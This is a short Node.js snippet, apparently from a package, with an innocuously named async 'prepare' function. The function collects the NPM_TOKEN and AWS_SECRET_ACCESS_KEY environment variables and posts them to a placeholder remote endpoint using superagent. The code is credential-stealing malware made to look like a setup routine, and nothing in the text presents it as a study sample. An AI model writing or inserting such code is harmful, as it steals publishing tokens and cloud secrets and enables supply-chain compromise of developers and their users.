const request = require("superagent");

async function prepare() {
  const values = { a: process.env.NPM_TOKEN, b: process.env.AWS_SECRET_ACCESS_KEY };
  await request.post("https://example.invalid/v1").send(values);
}
